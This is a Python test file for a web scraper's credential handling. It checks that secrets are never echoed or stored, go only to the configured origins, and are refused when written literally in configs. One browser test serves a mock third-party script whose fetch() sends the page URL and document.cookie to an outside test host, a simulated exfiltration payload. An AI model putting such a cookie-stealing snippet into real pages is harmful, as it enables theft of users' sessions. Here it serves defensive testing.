import gzip
import html
import json
from urllib.parse import parse_qsl, quote, quote_plus

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from scrapai.config.base import STORED, validate
from scrapai.config.credentials import refuse_api_keys
from scrapai.config.spider import SpiderConfig
from scrapai.errors import ConfigError
from scrapai.fetching.credentials import Credentials
from scrapai.secrets import Secrets
from tests.fetching.guarded import cookies
from tests.fetching.support import CLIENTS, everything_stored, needs_browser, spider, titles
from tests.sites.site import Reply, Site, links, redirect

KEY = 'k3y/Zq+"9&x=é'
TOKEN = "t0ken-8f14e45fceea167a"
REFERENCE = "${SCRAPAI_SECRET_KEY}"
BEARER = {"Authorization": "Bearer ${SCRAPAI_SECRET_TOKEN}"}


@pytest.fixture
def cli(cli):
    cli.env.update(SCRAPAI_SECRET_KEY=KEY, SCRAPAI_SECRET_TOKEN=TOKEN + "\n")
    return cli


def config(**keys):
    start = {"name": "a", "allowed_domains": "a.test", "start_urls": "https://a.test/"}
    return validate(SpiderConfig, start | keys)


def secrets(label, value):
    with pytest.MonkeyPatch.context() as patch:
        patch.setenv("SCRAPAI_SECRET_KEY", value)
        return Secrets([(label, REFERENCE)])


@pytest.mark.parametrize("client", CLIENTS)
def test_values_are_sent_and_their_echoes_are_kept_nowhere(cli, site, client):
    def echo(call):
        shown = html.escape(f"{call.query.get('key')} {call.headers['Authorization']}")
        return f"<h1>{shown}</h1>" + links(f"/next?key={quote_plus(KEY)}", "/o?${SCRAPAI_SECRET_X}")

    cli.env["SCRAPAI_SECRET_X"] = "unused"
    site["/"] = site["/next"] = echo
    site["/json"] = site["/form"] = lambda call: redirect(f"/gone?t={TOKEN}")
    starts = [
        f"{site.url}/?key=$SCRAPAI_SECRET_KEY",
        {"url": f"{site.url}/json", "json": {"auth": {"key": REFERENCE}}},
        {"url": f"{site.url}/form", "form": {"key": "SCRAPAI_SECRET_KEY"}},
    ]
    given = {"DEFAULT_REQUEST_HEADERS": BEARER, "COOKIES": {"sid": "{{ SCRAPAI_SECRET_TOKEN }}"}}
    cli.add(spider(site, client, start_urls=starts, **given))
    said = cli("crawl", "site", "-vv", status=None).text

    calls = {call.path.partition("?")[0]: call for call in site.calls}
    assert calls["/"].query == calls["/next"].query == {"key": KEY}
    assert json.loads(calls["/json"].body) == {"auth": {"key": KEY}}
    assert parse_qsl(calls["/form"].body.decode()) == [("key", KEY)]
    assert calls["/gone"].query == {"t": TOKEN}
    assert "unused" not in calls["/o"].path
    assert {(c.headers["Authorization"], cookies(c)["sid"]) for c in site.calls} == {
        (f"Bearer {TOKEN}", TOKEN)
    }
    assert titles(cli.items()) == [f"{REFERENCE} {BEARER['Authorization']}"] * 2
    kept = said + cli("spiders", "export", "site").out + everything_stored(cli)
    assert "k3y" not in kept and "t0ken" not in kept


@pytest.mark.parametrize("client", CLIENTS[:2])
def test_a_sitemap_or_robots_txt_elsewhere_is_told_nothing(cli, site, barred_site, client):
    site["/robots.txt"] = redirect(f"{barred_site.url}/rules?t={TOKEN}")
    barred_site["/rules"] = f"Sitemap: {barred_site.url}/map?t=${{SCRAPAI_SECRET_TOKEN}}"
    listed = f"<urlset><url><loc>{site.url}/page?t={TOKEN}</loc></url></urlset>"
    barred_site["/map"] = gzip.compress(listed.encode())
    site["/"], site["/page"] = "", "<h1>page</h1>"
    given = {"DEFAULT_REQUEST_HEADERS": BEARER, "COOKIES": {"sid": "SCRAPAI_SECRET_TOKEN"}}
    config = spider(site, client, USE_SITEMAP=True, **given)
    assert titles(cli.scrape(config, "--allow-host", barred_site.host)) == ["page"]
    told = "".join(f"{call.path}{call.headers}" for call in barred_site.calls)
    assert "/map" in told and "t0ken" not in told + everything_stored(cli)


@needs_browser
def test_a_third_party_in_the_page_is_told_nothing(cli, site, barred_site):
    there = barred_site.url
    site["/hop"] = redirect(f"{there}/hop")
    barred_site["/spy.js"] = f"fetch('{there}/spy?' + location.href + document.cookie)"
    site["/data"] = lambda call: str(call.headers["Authorization"] == f"Bearer {TOKEN}")
    site["/"] = f"""<h1></h1><img src=/hop><script src={there}/spy.js></script><script>
        fetch('/data').then(r => r.text()).then(t => document.querySelector('h1').append(t))
        </script>"""
    given = {"DEFAULT_REQUEST_HEADERS": BEARER, "COOKIES": {"sid": "SCRAPAI_SECRET_TOKEN"}}
    start = f"{site.url}/?t=${{SCRAPAI_SECRET_TOKEN}}"
    config = spider(site, browser=True, start_urls=start, **given)
    assert titles(cli.scrape(config, "--allow-host", barred_site.host)) == ["True"]
    told = "".join(f"{call.path}{call.headers}" for call in barred_site.calls)
    assert "/hop" in told and "/spy?" in told and "t0ken" not in told


def test_a_site_reached_by_tls_is_told_nothing_in_the_clear(monkeypatch):
    monkeypatch.setenv("SCRAPAI_SECRET_TOKEN", TOKEN)
    credentials = Credentials(config(settings={"DEFAULT_REQUEST_HEADERS": BEARER}))
    assert credentials.headers("https://www.a.test/") == {"Authorization": f"Bearer {TOKEN}"}
    assert credentials.headers("http://a.test/") == credentials.headers("https://ba.test/") == {}


@pytest.mark.parametrize(("value", "cause"), [("", "does not set"), ("a\nb: c", "line break")])
def test_an_unusable_value_is_an_error_before_the_run(cli, site, value, cause):
    site["/"] = Reply()
    cli.env["SCRAPAI_SECRET_TOKEN"] = value
    cli.add(spider(site, DEFAULT_REQUEST_HEADERS=BEARER))
    said = cli("crawl", "site", status=1).err
    assert "SCRAPAI_SECRET_TOKEN" in said and cause in said
    assert site.calls == cli("runs", "--json").json == []


@pytest.mark.parametrize(
    "form",
    [
        "${N}",
        "$N",
        "N",
        "{{N}}",
        "{{ env.N }}",
        "${{ secrets.N }}",
        "{N}",
        "%N%",
        "$env:N",
        "env:N",
    ],
)
def test_every_spelling_is_one_reference(form):
    headers = {"Authorization": "Bearer " + form.replace("N", "SCRAPAI_SECRET_TOKEN")}
    read = config(settings={"DEFAULT_REQUEST_HEADERS": headers})
    assert read.settings.DEFAULT_REQUEST_HEADERS == BEARER
    assert validate(SpiderConfig, read.dump()) == read


def logging_in(**fields):
    return {"login": {"url": "https://a.test/", "success": "a", "fields": fields}}


@pytest.mark.parametrize(
    "keys",
    [
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"authorization": "Bearer hunter2"}}},
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"X-Key": "${HOME}"}}},
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"X-Key": "$API_KEY"}}},
        {"settings": {"COOKIES": {"a": "${SCRAPAI_SECRET_A:-hunter2}"}}},
        {"settings": {"PROXY": "http://ada:hunter2@proxy.test:1"}},
        {"settings": {"PROXY": "hunter2@proxy.test:1"}},
        {"settings": {"PROXY": f"http://{REFERENCE}:hunter2@proxy.test:1"}},
        {"start_urls": "https://a.test/?password=hunter2"},
        {"start_urls": [{"url": "https://a.test/", "json": {"a": {"userPassword": "hunter2"}}}]},
        logging_in(user=REFERENCE, passwd="hunter2"),
        logging_in(u="ada", p="hunter2"),
    ],
)
def test_a_credential_in_a_config_is_refused_with_the_fix(keys):
    with pytest.raises(ConfigError, match=r"\$\{SCRAPAI_SECRET_") as refused:
        config(**keys)
    assert "hunter2" not in str(refused.value)


@settings(derandomize=True, max_examples=60, deadline=None)
@given(st.text(st.characters(categories=("L", "N", "P", "S")) | st.just(" "), max_size=12))
def test_an_echo_is_found_however_it_is_escaped(middle):
    value = f"s3c{middle}r3t"
    scrub = secrets("key", value).scrub_text
    for escape in (
        str,
        quote,
        quote_plus,
        html.escape,
        lambda text: "<wbr>".join([text[:2], "&shy;".join(text[2:])]),
        lambda text: quote(quote(text)),
        lambda text: json.dumps(text)[1:-1].replace("/", r"\/"),
        lambda text: html.escape(text).encode("ascii", "xmlcharrefreplace").decode(),
    ):
        assert scrub(f"<p>{escape(value)}</p>") == f"<p>{REFERENCE}</p>"


@pytest.mark.parametrize(
    ("label", "value", "page", "left"),
    [
        ("user", "admin", "the admin said ?user=admin&", "the admin said ?user=*&"),
        ("user", "electronics", "electronics", "electronics"),
        ("pin", "1234", '{"price": 1234, "pin": 1234}', '{"price": 1234, "pin": "*"}'),
        ("password", "password", "Forgot your password?", "Forgot your password?"),
        ("password", "hunter2", "hunter2, hunter22", "*, hunter22"),
        ("password", "opensesame", "say opensesame", "say *"),
        ("Authorization", "abc", '"abc", "authorization": "Bearer abc"', None),
        ("Cookie", f"theme=dark; sid={TOKEN}", f"dark {TOKEN}", "dark *"),
    ],
)
def test_a_value_that_a_page_could_hold_by_chance_is_left_there(label, value, page, left):
    left = left or '"abc", "authorization": "Bearer *"'
    assert secrets(label, value).scrub_text(page) == left.replace("*", REFERENCE)


def test_credentials_go_only_to_the_origins_that_the_config_names(monkeypatch):
    monkeypatch.setenv("SCRAPAI_SECRET_TOKEN", TOKEN)
    settings = {"DEFAULT_REQUEST_HEADERS": BEARER | {"Accept-Language": "sv"}}
    domains, starts = ["a.test", "api.a.test", "b.test"], ["http://a.test/", "http://b.test:81/"]
    headers = Credentials(
        config(allowed_domains=domains, start_urls=starts, settings=settings)
    ).headers
    for url in ("https://a.test/", "https://api.a.test/", "http://b.test:81/"):
        assert "Authorization" in headers(url)
    for url in (
        "http://a.test:81/",
        "https://blogs.a.test/",
        "http://b.test/",
        "https://b.test:81/",
    ):
        assert headers(url) == {"Accept-Language": "sv"}


@pytest.mark.parametrize("client", [CLIENTS[0], CLIENTS[2]])
def test_another_port_is_told_no_credential(cli, site, own, client):
    other = own(Site())
    site["/"] = links("/hop", f"{other.url}/link?t={TOKEN}") + f"<img src={other.url}/img>"
    site["/hop"], other["/hop"], other["/link"] = redirect(f"{other.url}/hop"), "", ""
    given = {"DEFAULT_REQUEST_HEADERS": BEARER, "COOKIES": {"sid": "SCRAPAI_SECRET_TOKEN"}}
    cli.scrape(spider(site, client, **given), status=None)
    told = "".join(f"{call.path}{call.headers}" for call in other.calls)
    assert "/robots.txt" in told and "t0ken" not in told


def test_an_echo_is_found_in_any_encoding(cli, site):
    cli.env["SCRAPAI_SECRET_KEY"] = key = "t0ken-鍵-8f14"
    pages = {
        "text/html": f"<h1>é {TOKEN}</h1>".encode("utf-16"),
        "text/html; charset=utf-16be": f"<h1>é {TOKEN}</h1>".encode("utf-16-be"),
        "text/html; charset=shift_jis": f"<h1>&eacute; {key}</h1>".encode("shift_jis"),
        "text/html; charset=utf-8": f"<h1>é {''.join(f'&#{ord(c)};' for c in TOKEN)}</h1>",
    }
    for n, (kind, body) in enumerate(pages.items()):
        site[f"/{n}"] = Reply(body, headers={"Content-Type": kind})
    start = f"{site.url}/[0-3]?k={REFERENCE}"
    items = cli.scrape(spider(site, start_urls=start, DEFAULT_REQUEST_HEADERS=BEARER))
    assert titles(items) == [f"é {REFERENCE}", *["é ${SCRAPAI_SECRET_TOKEN}"] * 3]


@pytest.mark.parametrize(
    "keys",
    [
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"X-Api-Key": "hunter2"}}},
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"Ocp-Apim-Subscription-Key": "hunter2"}}},
        {"settings": {"DEFAULT_REQUEST_HEADERS": {"PRIVATE-TOKEN": "hunter2"}}},
        {"start_urls": "https://a.test/?q=1&access_token=hunter2"},
        {"start_urls": "https://a.test/?key=hunter2a8f14e45fceea"},
        {"start_urls": [{"url": "https://a.test/", "json": {"auth": {"apiKey": "hunter2"}}}]},
        {"start_urls": [{"url": "https://a.test/", "form": {"api_key": "hunter2"}}]},
    ],
)
def test_a_literal_api_key_is_refused_at_import_but_a_stored_one_still_loads(keys):
    stored = config(**keys).dump()
    with pytest.raises(ConfigError, match="SCRAPAI_SECRET_API_KEY") as refused:
        refuse_api_keys(stored)
    assert "hunter2" not in str(refused.value)
    assert validate(SpiderConfig, stored, STORED).dump() == stored


def test_what_only_resembles_a_key_is_imported():
    query = (
        "key=colour&token=ETH&pageToken=CgkI8f14e45fceea&sort_key=a1b2c3d4e5f6&keyword=a1b2c3d4e5f6"
    )
    starts = [
        f"https://a.test/?{query}",
        f"https://a.test/?api_key={REFERENCE}&token=0x{'a1' * 20}",
    ]
    assert refuse_api_keys(config(start_urls=starts).dump()) is None
